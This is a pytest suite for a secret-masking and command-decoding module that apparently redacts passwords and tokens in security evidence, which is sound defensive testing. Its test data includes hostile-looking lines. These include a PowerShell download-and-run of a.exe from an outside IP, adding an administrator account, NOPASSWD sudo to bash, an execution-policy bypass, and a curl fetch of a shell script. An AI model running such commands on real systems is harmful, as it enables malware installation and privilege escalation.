import gzip
import json
import os
import subprocess
import sys

import pytest
from hypothesis import given
from hypothesis import strategies as st

from phasegate.evidence.render.decode import decode
from phasegate.evidence.render.secrets import exposed, mask, mask_value
from tests.support.secrets import ENCODINGS, OTHERS, PASSWORDS, SECRET, TOKEN, b64

HARMLESS = [
    "<# token=' #> iwr http://198.51.100.7/a -o a.exe; start a.exe -w hidden <# ' #>",
    "echo -----BEGIN PRIVATE KEY----- and then net localgroup Administrators bo /add",
    "Failed password for invalid user ana from 192.0.2.4 port 22 ssh2",
    "ana : TTY=pts/0 ; PWD=/home/ana ; USER=root ; COMMAND=/usr/bin/passwd bo",
    "ana ALL=(ALL) NOPASSWD: /bin/bash",
    "passwd: password updated successfully",
    "Accepted publickey for ana ssh2: RSA SHA256:nThbg6kXUpJWGl7E1IGOCspRomTxdCARLviKw6E5SY8",
    '{"accessKeyId":"AKIAIOSFODNN7EXAMPLE","secretId":"prod/db","nextToken":"abcdef123456"}',
    '{"password":"HIDDEN_DUE_TO_SECURITY_REASONS","passwordLastUsed":"2030-01-01"}',
    "arn:aws:secretsmanager:eu-west-1:111122223333:secret:prod/db-AbCdEf",
    "SHA256=9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08",
    "System.Core, PublicKeyToken=b77a5c561934e089",
    "net user ana /domain",
    "mysql -u root -p shop",
    "ssh -p 2222 ana@example.com; mkdir -p /tmp/a",
    "powershell -ExecutionPolicy Bypass -File a.ps1",
    "tool --password $(curl https://example.com/p)",
]


@pytest.mark.parametrize(
    ("kind", "text", "secret"),
    [("password", form, SECRET) for form in PASSWORDS] + [(*other, TOKEN) for other in OTHERS],
)
def test_a_secret_is_masked_and_its_kind_kept(kind, text, secret):
    masked = mask(text.format(secret))
    assert secret[:6] not in masked and secret[-6:] not in masked
    assert exposed(masked) == exposed(text.format(secret)) == [kind]
    assert mask(masked) == masked


@pytest.mark.parametrize("text", HARMLESS)
def test_ids_hashes_and_talk_of_passwords_stay(text):
    assert mask(text) == text


@pytest.mark.parametrize("encode", ENCODINGS.values(), ids=ENCODINGS)
def test_encoded_commands_are_opened(encode):
    assert decode(encode("curl http://198.51.100.7/a.sh"))[-1] == "curl http://198.51.100.7/a.sh"


@pytest.mark.parametrize("encode", ENCODINGS.values(), ids=ENCODINGS)
def test_a_secret_inside_a_blob_is_masked_with_the_blob(encode):
    text = encode(f"net user backup {SECRET} /add")
    assert decode(text)[-1] == f"net user backup {mask(f'password={SECRET}')[9:]} /add"
    assert not decode(mask(text))
    assert exposed(text) == ["password"]


def test_a_token_is_not_decoded_into_the_open():
    assert decode("Authorization: Basic " + b64(f"ana:{SECRET}".encode())) == []


def test_a_bomb_is_opened_only_in_part_and_withheld():
    text = b64(gzip.compress(b"echo hello; " * 2_000_000))
    assert len(decode(text)[0]) <= 256_000
    assert mask(text).startswith("MASKED_BLOB_")


def test_layers_too_deep_to_examine_are_withheld():
    text = f"password={SECRET}"
    for _ in range(12):
        text = b64(text.encode())
    assert mask(text).startswith("MASKED_BLOB_")
    assert not decode(decode(text)[-1])


@pytest.mark.parametrize(
    "record",
    [
        {"request": {"masterUserPassword": SECRET}},
        {"Parameters": [{"Name": "Password", "Value": SECRET}]},
        {"kind": "Secret", "data": {"anything": SECRET}},
        {"args": ["sshpass", "-p", SECRET, "ssh"]},
        {"args": ["mysql", f"-p{SECRET}"]},
        {"a0": "tool", "a1": "--password", "a2": SECRET},
        {"body": json.dumps({"env": [{"name": "DB_PASSWORD", "value": SECRET}]})},
        {"headers": {"Cookie": [SECRET]}},
    ],
)
def test_a_field_is_masked_by_its_name_or_its_neighbours(record):
    masked = json.dumps(mask_value(record))
    assert SECRET not in masked and "MASKED_" in masked


def test_placeholders_are_stable_in_one_home_and_differ_between_homes(tmp_path):
    def placeholder(home, **more):
        code = "from phasegate.evidence.render.secrets import mask; print(mask('password=abc123'))"
        env = os.environ | {"PHASEGATE_HOME": str(tmp_path / home)} | more
        return subprocess.check_output([sys.executable, "-c", code], env=env)

    assert placeholder("a") == placeholder("a") != placeholder("b")
    assert placeholder("a", PHASEGATE_MASK_KEY="k") == placeholder("b", PHASEGATE_MASK_KEY="k")


@given(
    st.sampled_from(PASSWORDS),
    st.from_regex(r"[A-Z][a-z]{4}[0-9][A-Za-z0-9!#_.]{3,20}", fullmatch=True),
)
def test_any_password_is_masked(form, password):
    assert password not in mask(form.format(password))


@given(st.text(st.characters(codec=None) | st.sampled_from("%=\"' \\"), max_size=200))
def test_any_text_can_be_masked_and_decoded(text):
    assert mask("password=" + text).encode().startswith(b"password=")
    assert all(layer.encode() for layer in decode(text))
